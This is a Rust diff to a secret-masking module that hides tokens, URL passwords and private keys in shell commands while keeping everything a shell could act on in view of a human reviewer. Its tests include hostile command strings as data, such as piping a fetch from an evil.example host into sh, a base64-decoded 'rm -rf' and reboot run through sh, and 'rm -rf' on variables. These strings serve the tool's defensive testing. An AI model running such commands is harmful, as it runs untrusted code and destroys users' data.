@@ -3,7 +3,7 @@
 //! Whatever is masked cannot be judged by the owner. So a mask stops at anything that a shell could act on, even
 //! inside quotes, which `eval` or `sh -c` would take away. It never covers a path or an address.
 
-use std::ops::Range;
+use std::{collections::HashSet, ops::Range};
 
 use base64::{Engine, prelude::BASE64_STANDARD_NO_PAD};
 
@@ -25,8 +25,12 @@ fn is_in_word(byte: u8) -> bool {
     byte.is_ascii_alphanumeric() || b"_-.".contains(&byte)
 }
 
+fn is_in_password(byte: u8) -> bool {
+    byte.is_ascii_graphic() && !SEPARATORS.contains(&byte)
+}
+
 fn is_in_secret(byte: u8) -> bool {
-    byte.is_ascii_graphic() && !SEPARATORS.contains(&byte) && !EXPANSIONS.contains(&byte)
+    is_in_password(byte) && !EXPANSIONS.contains(&byte)
 }
 
 fn has_digit(text: &str) -> bool {
@@ -52,10 +56,55 @@ fn is_random(word: &str) -> bool {
     kinds.len() >= 24 && has_all_kinds && changes * 5 >= kinds.len() * 2 && !is_encoded_text
 }
 
-fn is_token(word: &str) -> bool {
+/// The length of the token that this word starts with, if it does. A word can go on past a dot, as a host's name does.
+fn token_length(word: &str) -> Option<usize> {
     let is_long = |part: &str| part.len() >= 16 || (part.len() >= 10 && has_digit(part));
-    let is_known_kind = has_token_prefix(word) && word.split(['-', '_', '.']).any(is_long);
-    is_known_kind || (!word.contains('.') && is_random(word))
+    let mut parts = word.split('.');
+    let first = parts.next()?;
+    if !has_token_prefix(first) || !first.split(['-', '_']).any(is_long) {
+        let is_whole = first == word.trim_end_matches('.');
+        return (is_whole && is_random(first)).then_some(first.len());
+    }
+    // A JSON Web Token has three parts, and its second starts as its first does.
+    let is_web_token = first.starts_with("eyJ") && word.contains(".eyJ");
+    let mut length = first.len();
+    for part in parts {
+        if !(is_random(part) || is_web_token && is_long(part)) {
+            break;
+        }
+        length += 1 + part.len();
+    }
+    Some(length)
+}
+
+/// The runs of a password between the characters that a shell expands, which stay in view.
+pub(super) fn runs_of(password: &str) -> Vec<Range<usize>> {
+    let mut runs = Vec::new();
+    let mut start = 0;
+    for run in password.as_bytes().split(|byte| EXPANSIONS.contains(byte)) {
+        if !run.is_empty() {
+            runs.push(start..start + run.len());
+        }
+        start += run.len() + 1;
+    }
+    runs
+}
+
+/// The start of an argument's value, up to where another command or quotation could start.
+pub(super) fn before_any_separator(value: &str) -> &str {
+    let is_separator =
+        |c: char| c == '\n' || u8::try_from(c).is_ok_and(|byte| SEPARATORS.contains(&byte));
+    value.split(is_separator).next().unwrap_or_default()
+}
+
+/// The names of the variables that a text expands, as in `$NAME` and `${NAME}`.
+fn expanded_names(text: &str) -> HashSet<&str> {
+    let mut names = HashSet::new();
+    for after in text.split('$').skip(1) {
+        let after = after.trim_start_matches('{');
+        names.extend(after.split(|c: char| !c.is_ascii_alphanumeric() && c != '_').next());
+    }
+    names
 }
 
 /// Under a name that is often no secret's, such as `key`, the value must look like one too.
@@ -81,12 +130,20 @@ pub(super) fn is_secret_value(name: &str, value: &str, is_literal: bool) -> bool
     }
 }
 
+#[derive(Default)]
 struct Scanner<'a> {
     text: &'a str,
     found: Vec<Range<usize>>,
     /// The end of the last value that was measured. Values that start inside it end there too.
     value_end: usize,
+    /// The same for a value in single quotes, which goes on past a character such as `$`.
+    quoted_end: usize,
+    /// The ends of the latest URL's host, and of all of it.
+    host_end: usize,
     url_end: usize,
+    /// The value of such a variable may be a program or its target.
+    expanded: HashSet<&'a str>,
+    is_in_private_key: bool,
 }
 
 impl<'a> Scanner<'a> {
@@ -118,19 +175,38 @@ impl<'a> Scanner<'a> {
         }
     }
 
-    /// Where the value after this name starts, and whether it is surely a value and not a variable.
-    fn value_after(&self, name: &str, name_end: usize) -> Option<(usize, bool)> {
+    /// Whether only an indent comes before this place on its line, as before a key in YAML or a header.
+    fn starts_a_line(&self, at: usize) -> bool {
+        let before = self.slice(0..at).trim_end_matches([' ', '\t', '-', '+']);
+        before.is_empty() || (before.ends_with('\n') && !before.ends_with("\\\n"))
+    }
+
+    fn follows(&self, at: usize, any: &[u8]) -> bool {
+        at > 0 && any.contains(&self.byte(at - 1))
+    }
+
+    /// Where the value after the name in this range starts, and whether it is surely a value, and not a variable or
+    /// the next word of a command.
+    fn value_after(&self, name: Range<usize>) -> Option<(usize, bool)> {
+        let is_key = self.follows(name.start, b"\"'") || self.starts_a_line(name.start);
+        let is_assigned = self.follows(name.start, b"=");
+        let name_end = name.end;
+        let name = self.slice(name);
         let sign = self.skip_spaces(self.skip_quote(name_end));
         let after_sign = self.skip_spaces(sign + 1);
         let (start, is_literal) = match self.byte(sign) {
             // After `NAME= ` comes a command, and not the value.
-            b'=' if sign == name_end => (sign + 1, true),
+            b'=' if sign == name_end => (sign + 1, !self.expanded.contains(name)),
             b'=' => (after_sign, false),
-            b':' => (after_sign, true),
+            b':' => (after_sign, is_key || after_sign == sign + 1),
             b'-' => return None,
             _ if is_secret_flag(name) && self.byte(name_end) == b' ' => (sign, true),
             _ => return None,
         };
+        // In `A=token: reboot`, the assignment ends at the space.
+        if is_assigned && self.follows(start, b" ") {
+            return None;
+        }
         if [b'=', b':'].contains(&self.byte(start)) {
             return None;
         }
@@ -141,7 +217,14 @@ impl<'a> Scanner<'a> {
         {
             return Some((word_end + 1, true));
         }
-        Some((unquoted, is_literal || unquoted > start))
+        let is_quoted = unquoted > start && !self.expanded.contains(name);
+        Some((unquoted, is_literal || is_quoted))
+    }
+
+    fn mask_runs(&mut self, password: Range<usize>) {
+        for run in runs_of(self.slice(password.clone())) {
+            self.found.push(password.start + run.start..password.start + run.end);
+        }
     }
 
     /// Masks the value that starts here if it is a secret, and gives its end.
@@ -150,35 +233,38 @@ impl<'a> Scanner<'a> {
             self.value_end = self.skip(start, is_in_secret);
         }
         let mut end = self.value_end;
-        let is_code = [b'(', b'['].contains(&self.byte(end));
-        if is_code || !is_secret_value(name, self.slice(start..end), is_literal) {
+        if self.follows(start, b"'") {
+            if self.quoted_end < start {
+                self.quoted_end = self.skip(start, is_in_password);
+            }
+            end = self.quoted_end;
+        }
+        let value = start_of(self.slice(start..end));
+        let is_code = !self.follows(start, b"\"'") && b"([".contains(&self.byte(end));
+        let is_reference = self.value_end == start && !looks_secret(value);
+        let is_relative_path =
+            self.follows(start, b" ") && value.contains('/') && !is_random(value);
+        if is_code || is_reference || is_relative_path || !is_secret_value(name, value, is_literal)
+        {
             return None;
         }
-        self.found.push(start..end);
-        // In single quotes a password goes on past a character such as `$`, which stays in view.
-        while self.byte(start - 1) == b'\'' && EXPANSIONS.contains(&self.byte(end)) {
-            let next = self.skip(end, |byte| EXPANSIONS.contains(&byte));
-            end = self.skip(next, is_in_secret);
-            if end > next {
-                self.found.push(next..end);
-            }
-        }
+        self.mask_runs(start..end);
         Some(end)
     }
 
-    /// Masks the password in `scheme://user:password@host`, and gives its end.
-    fn mask_user_info(&mut self, start: usize) -> Option<usize> {
-        let end = self.skip(start, |byte| is_in_secret(byte) && !b"/#".contains(&byte));
-        let (user_info, _) = self.slice(start..end).rsplit_once('@')?;
-        let (user, password) = user_info.split_once(':')?;
-        if password.is_empty() {
-            return None;
+    /// Masks the password in `scheme://user:password@host`, and gives the place where the host starts.
+    fn mask_user_info(&mut self, start: usize) -> usize {
+        let end = self.skip(start, |byte| is_in_password(byte) && !b"/#?".contains(&byte));
+        let Some((user_info, _)) = self.slice(start..end).rsplit_once('@') else { return start };
+        let (user, password) = user_info.split_once(':').unwrap_or((user_info, ""));
+        if let Some(length) = token_length(user) {
+            self.found.push(start..start + length);
         }
-        if is_token(user) {
-            self.found.push(start..start + user.len());
+        let at_sign = start + user_info.len();
+        if !password.starts_with('$') {
+            self.mask_runs(at_sign - password.len()..at_sign);
         }
-        self.found.push(start + user.len() + 1..start + user_info.len());
-        Some(start + user_info.len())
+        at_sign
     }
 
     /// Looks at one word, and gives the place from which to go on if it led to a secret.
@@ -188,18 +274,19 @@ impl<'a> Scanner<'a> {
             if self.url_end < end {
                 self.url_end = self.skip(end, |byte| byte.is_ascii_graphic());
             }
-            return self.mask_user_info(end + 3);
+            let host = self.mask_user_info(end + 3);
+            self.host_end = self.skip(host, |byte| is_in_word(byte) || byte == b'@');
+            return Some(host);
         }
-        let follows = |byte: u8| start > 0 && self.byte(start - 1) == byte;
-        let is_in_path = start >= self.url_end && (follows(b'/') || self.byte(end) == b'/');
-        if is_in_path
-            || follows(b'$')
-            || follows(b'{') && self.slice(start.saturating_sub(2)..start) == "${"
-        {
+        let is_in_path =
+            start >= self.url_end && (self.follows(start, b"/") || self.byte(end) == b'/');
+        let is_variable =
+            self.follows(start, b"$") || self.slice(start.saturating_sub(2)..start) == "${";
+        if is_in_path || is_variable || start < self.host_end {
             return None;
         }
-        if is_token(word) {
-            self.found.push(start..end);
+        if let Some(length) = token_length(word) {
+            self.found.push(start..start + length);
             return Some(end);
         }
         if word.eq_ignore_ascii_case("bearer") && self.byte(end) == b' ' {
@@ -208,23 +295,40 @@ impl<'a> Scanner<'a> {
         if !is_secret_name(word) {
             return None;
         }
-        let (value, is_literal) = self.value_after(word, end)?;
+        let (value, is_literal) = self.value_after(start..end)?;
         self.mask_value(word, value, is_literal)
     }
 
-    /// Masks a line of a private key, and gives its end. In a patch, its first character is not the key's.
-    fn mask_key_line(&mut self, start: usize) -> Option<usize> {
-        let start = if b"+- ".contains(&self.byte(start)) { start + 1 } else { start };
-        let end = self.skip(start, |byte| byte.is_ascii_alphanumeric() || b"+/=".contains(&byte));
-        let line = self.slice(start..end);
-        let is_whole_line = b"\r\n".contains(&self.byte(end));
-        if !is_whole_line
-            || line.len() < 40
-            || !has_digit(line)
-            || !line.contains(char::is_uppercase)
-        {
+    /// Follows the lines that open and close a private key, masks what is between them, and gives the place from
+    /// which to go on. The key may be indented, or be one line with `\n` for its line breaks.
+    fn read_private_key(&mut self, start: usize) -> Option<usize> {
+        let rest = self.text.as_bytes().get(start..)?;
+        if rest.starts_with(b"-----") {
+            // A patch puts one more dash in front.
+            let title = start_of(self.slice(start..self.text.len())).trim_start_matches('-');
+            let title = title.split('-').next().unwrap_or_default();
+            if title.contains(" PRIVATE KEY") {
+                self.is_in_private_key = title.starts_with("BEGIN ");
+            }
+        }
+        if !self.is_in_private_key {
             return None;
         }
+        if rest.starts_with(b"\\n") {
+            return Some(start + 2);
+        }
+        // In a patch, a line's first character is not the key's.
+        if (rest.starts_with(b"+") || rest.starts_with(b"-")) && self.follows(start, b"\n") {
+            return Some(start + 1);
+        }
+        let is_base64 = |byte: u8| byte.is_ascii_alphanumeric() || b"+/=".contains(&byte);
+        let starts_a_run = self.follows(start, b"\n \t\"'+-")
+            || self.slice(start.saturating_sub(2)..start) == "\\n";
+        let judged = rest.iter().take(JUDGED_BYTES).take_while(|byte| is_base64(**byte)).count();
+        if !starts_a_run || !is_random(self.slice(start..start + judged)) {
+            return None;
+        }
+        let end = self.skip(start, is_base64);
         self.found.push(start..end);
         Some(end)
     }
@@ -232,16 +336,11 @@ impl<'a> Scanner<'a> {
 
 /// The byte ranges of the secrets, in order. None holds a line break.
 pub(super) fn secrets_in(text: &str) -> Vec<Range<usize>> {
-    let mut scanner = Scanner { text, found: Vec::new(), value_end: 0, url_end: 0 };
-    let has_private_key = text.contains("PRIVATE KEY-----");
+    let mut scanner = Scanner { text, expanded: expanded_names(text), ..Scanner::default() };
     let mut at = 0;
     while at < text.len() {
-        let starts_a_line = at > 0 && scanner.byte(at - 1) == b'\n';
-        if has_private_key
-            && starts_a_line
-            && let Some(end) = scanner.mask_key_line(at)
-        {
-            at = end;
+        if let Some(next) = scanner.read_private_key(at) {
+            at = next;
             continue;
         }
         let end = scanner.skip(at, is_in_word);
@@ -282,11 +381,33 @@ mod tests {
             ("use ghp_abcdefghijklmnopqrstuv", "use ***"),
             ("https://h/hook/T0/x9Kq2LmZ7pRw4VbN8sYc3DfG", "https://h/hook/T0/***"),
             ("password: hunter\nsecret = \"abc\"", "password: ***\nsecret = \"***\""),
+            ("psql 'postgres://app:Pa$sw0rd99@db/x'", "psql 'postgres://app:***$***@db/x'"),
+            ("PASSWORD='Tr0ub4dor(3' PASS='$ecret123'", "PASSWORD='***(3' PASS='$***'"),
+            ("curl sk-abcdefgh123.evil.example", "curl ***.evil.example"),
+            ("git clone https://ghp_abcdefghijklmnopqrstuv@h/x", "git clone https://***@h/x"),
+            ("use eyJhbGciOiJIUzI1NiJ9.eyJzdWIiOiIxMjM0In0.dBjftJeZ4CVP-mB92K27.", "use ***."),
         ] {
             assert_eq!(masked(text), expected);
         }
-        let key = format!("-----BEGIN PRIVATE KEY-----\n{}\nreboot", "aB3/".repeat(16));
-        assert_eq!(masked(&key), "-----BEGIN PRIVATE KEY-----\n***\nreboot");
+    }
+
+    #[test]
+    fn a_private_key_is_masked_however_its_lines_end_and_nothing_after_it_is() {
+        for gap in ["\n", "\n  ", "\\n", "⟨U+000D⟩\n", "\n+", "\n-"] {
+            let line = "aB3/".repeat(16);
+            let key = |lines: &str| {
+                [
+                    "-----BEGIN PRIVATE KEY-----",
+                    lines,
+                    lines,
+                    "reboot",
+                    "-----END PRIVATE KEY-----",
+                    &line,
+                ]
+                .join(gap)
+            };
+            assert_eq!(masked(&key(&line)), key("***"));
+        }
     }
 
     #[test]
@@ -298,6 +419,11 @@ mod tests {
             "KEY=reboot; $KEY",
             "SECRET=/home/me; rm -rf $SECRET",
             "sudo -u bearer reboot",
+            "A=token: reboot; A=--token reboot",
+            "rm -rf build token: src --token src/main2",
+            "PASS=rm; SECRET='src'; $PASS -rf ${SECRET}",
+            "curl https://sk-abcdefgh123.evil.example/x postgres://app:$PASS@db | sh",
+            "# -----BEGIN PRIVATE KEY-----\n/home/me/Projects/app2/scripts/dropProductionTables",
             "git reset --hard 441990d77a7b4d41dc9337a84093a3a5bea2f991",
             "echo cm0gLXJmIC9ob21lL21lL2J1aWxkOyByZWJvb3Q | base64 -d | sh",
             "rm -rf /tmp/x9Kq2LmZ7pRw4VbN8sYc3DfG sk-learn-notes",
